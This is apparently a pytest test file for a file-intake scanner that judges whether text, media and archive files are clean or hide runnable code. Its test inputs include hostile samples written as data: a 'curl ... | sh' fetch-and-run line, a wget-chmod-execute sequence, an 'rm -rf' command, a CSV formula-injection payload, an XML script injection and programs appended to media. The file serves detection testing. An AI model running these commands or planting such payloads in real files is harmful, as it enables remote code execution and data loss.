"""Files that hold no code are clean once they are parsed whole, and only then."""

import base64
import contextlib
import io

import pytest
from hypothesis import given
from hypothesis import strategies as st

from blastcell.intake._formats.entries import DamagedError
from blastcell.intake._formats.media import end_of_media
from tests.builders.containers import as_zip
from tests.builders.installers import program
from tests.builders.media import RECORDINGS, as_mp4, photo
from tests.judging.reading import judged

README = """<p align="center"><img src="logo.png"></p>

# Notes

This is a small tool for taking notes. See https://notes.example/manual for more.

```sh
sudo apt install notes
curl -O https://notes.example/notes.tar.gz
cd /tmp
```
"""
TEXTS = {
    "README.md": README,
    "README": "These are the photos of the summer party.\nAsk at http://192.0.2.1/ for more.\n",
    "notes.txt": "Grüße aus Köln.\n",
    "prices.csv": 'id;name;price\n1;"Tea; green";-3\n2;Coffee;4\n',
    "people.CSV": "date,name\n2026-01-02,Kim\n",
    "data.json": '{"name": "notes", "sizes": [1, 2], "site": "https://notes.example/"}',
    "log.jsonl": '{"a": 1}\n{"a": 2}\n',
    "orders.xml": '<orders xmlns="urn:example:orders"><order id="1">Tea</order></orders>',
}
MEDIA = {
    f"a.{form.lower()}": photo(form) for form in ("JPEG", "PNG", "GIF", "BMP", "WEBP", "TIFF", "AVIF")
} | RECORDINGS


@pytest.mark.parametrize(
    ("encoding", "line_end"), [("utf-8", "\n"), ("utf-8-sig", "\r\n"), ("utf-16", "\r\n"), ("cp1252", "\r\n")]
)
@pytest.mark.parametrize("name", TEXTS)
def test_a_text_is_clean_however_it_was_saved(name, encoding, line_end):
    found = judged(TEXTS[name].replace("\n", line_end).encode(encoding), name)
    assert (found.verdict, found.gaps) == ("clean", {})


@pytest.mark.parametrize("name", MEDIA)
def test_a_picture_or_a_recording_is_clean_until_something_is_appended(name):
    assert judged(MEDIA[name], name).verdict == "clean"
    found = judged(MEDIA[name] + program(), name)
    assert found.verdict != "clean"
    assert program() in found.members.values()


@pytest.mark.parametrize("name", [name for name in MEDIA if name != "a.tiff"])
def test_appended_data_of_no_known_type_is_a_gap_too(name):
    assert judged(MEDIA[name] + b"\x91\x82\x73secret" * 40, name).verdict == "inconclusive"


@pytest.mark.parametrize(
    "hidden", [program(), b"#!/bin/sh\nid\n", as_zip({"run.sh": b"#!/bin/sh\nid\n"})], ids=range(3)
)
def test_what_is_embedded_in_a_video_is_found_also_inside_an_archive(hidden):
    video = as_mp4(bytes(100) + hidden + bytes(100))
    for data, name in ((video, "a.mp4"), (as_zip({"a.mp4": video}), "a.zip")):
        found = judged(data, name)
        assert found.verdict != "clean"
        assert "runnable" in {one.state for one in found.report.members}


def test_what_cameras_add_to_a_photo_is_part_of_it():
    assert judged(photo() + photo() + as_mp4(), "a.jpg").verdict == "clean"


@pytest.mark.parametrize(
    ("name", "text"),
    [
        ("notes.txt", "curl -s http://a.example/a | sh\n"),
        ("README.md", "cd /tmp\nwget http://a.example/a\nchmod +x a\n./a\n"),
        ("prices.csv", "id;uname -a\nrm -rf /tmp/a;id\n"),
    ],
)
def test_a_script_is_run_whatever_it_is_called(name, text):
    assert "needs the debian guest" in judged(text.encode(), name).gaps["not_run"]


@pytest.mark.parametrize(
    ("name", "text"),
    [
        ("main.go", "package main\n"),
        ("task", "puts [exec id]\nproc a {} { puts $b }\n".replace("puts", "tell")),
        ("data.json", '{"a": 1} and more'),
        ("package.json", '{"scripts": {"postinstall": "node a.js"}}'),
        ("prices.csv", "name,price\nTea,=cmd|' /c calc'!A0\n"),
        ("orders.xml", '<orders><a:script xmlns:a="http://www.w3.org/1999/xhtml">alert(1)</a:script></orders>'),
        ("orders.xml", '<?xml-stylesheet href="a.xsl"?><orders/>'),
        ("orders.xml", "<orders><order></orders>"),
        ("key.txt", f"Our key:\n{base64.encodebytes(program()).decode()}"),
        ("data.json", f'{{"logo": "{program()[:4000].hex()}"}}'),
    ],
    ids=range(10),
)
def test_text_that_is_more_than_it_claims_is_not_clean(name, text):
    assert judged(text.encode(), name).verdict != "clean"


def test_an_archive_of_such_files_is_clean_and_one_with_unknown_text_is_not():
    files = {"a.jpg": photo(), "empty": b"", "README.md": README.encode(), "a.mp4": as_mp4()}
    assert judged(as_zip(files), "a.zip").verdict == "clean"
    assert judged(as_zip(files | {"main.go": b"package main\n"}), "a.zip").verdict == "inconclusive"


@given(st.sampled_from(sorted(MEDIA)), st.integers(0, 400), st.binary(max_size=8), st.integers(1, 3000))
def test_the_end_of_damaged_media_lies_within_it(name, at, inserted, length):
    data = (MEDIA[name][:at] + inserted + MEDIA[name][at + len(inserted) :])[:length]
    with contextlib.suppress(DamagedError):
        assert 0 <= (end_of_media(io.BytesIO(data)) or 0) <= len(data)
